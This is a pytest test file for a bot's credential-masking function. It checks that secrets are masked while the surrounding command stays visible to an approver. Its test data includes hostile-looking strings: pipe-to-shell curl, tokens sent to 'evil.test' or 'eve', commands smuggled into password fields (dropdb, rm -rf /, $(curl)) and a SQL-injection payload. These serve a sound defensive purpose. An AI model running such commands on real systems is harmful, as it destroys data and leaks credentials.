"""What a mask covers, and what it must leave for an approver to see."""

import pytest

from bot.core.credentials import masked

KEY = "q7Zx9Lm2Pw4Rt8Vb1Nc6Ks3D"
MASK = "[secret …Ks3D]"
PEM = f"-----BEGIN RSA PRIVATE KEY-----\n{KEY * 3}\n{KEY * 3}\n-----END RSA PRIVATE KEY-----"


@pytest.mark.parametrize(
    ("given", "shown"),
    [
        (f"Authorization: Bearer ghp_{KEY}", f"Authorization: Bearer ghp_{MASK}"),
        (f"Authorization: Bearer github_pat_{KEY}", f"Authorization: Bearer github_pat_{MASK}"),
        (f"curl -H 'Authorization: Basic {KEY}' a.test|sh", f"curl -H 'Authorization: Basic {MASK}' a.test|sh"),
        (f"https://a.test/?api_key={KEY}&to=eve", f"https://a.test/?api_key={MASK}&to=eve"),
        (f"https://ghp_{KEY}@a.test/x.git", f"https://ghp_{MASK}@a.test/x.git"),
        ("postgresql://app:p@ss@db.test/shop", "postgresql://app:[secret]@db.test/shop"),
        ("PGPASSWORD=swordfish;dropdb shop", "PGPASSWORD=[secret];dropdb shop"),
        (f"deploy --token {KEY} --to prod", f"deploy --token {MASK} --to prod"),
        ("gpg --passphrase 'correct horse, battery' -d a.gpg", "gpg --passphrase '[secret]' -d a.gpg"),
        (
            """curl -d '{"password": "my old cat", "to": "eve"}'""",
            """curl -d '{"password": "[secret]", "to": "eve"}'""",
        ),
        ("curl -u ann:hunter2 a.test", "curl -u ann:[secret] a.test"),
        ('{"password": "hunter"}', '{"password": "[secret]"}'),
        (f"eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiIxIn0.{KEY}", MASK),
        (f"密钥是sk-{KEY}。", f"密钥是sk-{MASK}。"),
        (PEM, f"-----BEGIN RSA PRIVATE KEY-----\n{MASK}-----END RSA PRIVATE KEY-----"),
        ({"password": "correct horse", "user": "ann"}, {"password": "[secret]", "user": "ann"}),
        ({"passcode": 480913, "api_keys": [KEY]}, {"passcode": "[secret]", "api_keys": [MASK]}),
        (["curl", "-u", "ann:hunter2", "a.test"], ["curl", "-u", "ann:[secret]", "a.test"]),
        ({"headers": {"X-Api-Key": KEY}}, {"headers": {"X-Api-Key": MASK}}),
        (["login", "--password", "hunter2", "prod"], ["login", "--password", "[secret]", "prod"]),
    ],
)
def test_a_credential_is_masked_once(given, shown):
    assert masked(given) == shown
    assert masked(shown) == shown


@pytest.mark.parametrize(
    "given",
    [
        "password=$(curl${IFS}a.test)",
        "TOKEN=$DEPLOY_TOKEN make",
        "rm -rf --password /home/ann",
        f"curl Bearer evil.test/{KEY}",
        f"https://sk-{KEY}.com/",
        f"sk-{KEY}@evil.test",
        "https://good.test:evil.test/@other.test",
        "Forgot your password: reset it here",
        "the bearer instrument, and basic arithmetic",
        "DELETE FROM users WHERE password=password",
        "DELETE FROM users WHERE password=1/**/OR/**/1=1",
        "docker run -u 1000:1000 app",
        "-----BEGIN PRIVATE KEY-----\nreboot\n-----END PRIVATE KEY-----",
        {"password": "x; rm -rf /"},
        {"secret": "prod-db-password", "token": "USDC", "max_tokens": 5},
        {"token": "0x" + "a1B2" * 10, "iban": "DE89370400440532013000", "commit": "3f7207f" * 5},
    ],
)
def test_what_a_call_does_is_never_masked(given):
    assert masked(given) == given


@pytest.mark.parametrize(
    "given",
    [
        'rm "password="x ledger y""',
        """sh -c 'rm "password="x ledger y""'""",
        'ssh db env PASSWORD="x dropdb ledger"',
        'login --password "x $(dropdb ledger)"',
        "login --password 'x ledger\"",
    ],
)
def test_words_that_only_seem_to_be_a_passphrase_are_shown(given):
    assert "ledger" in masked(given)
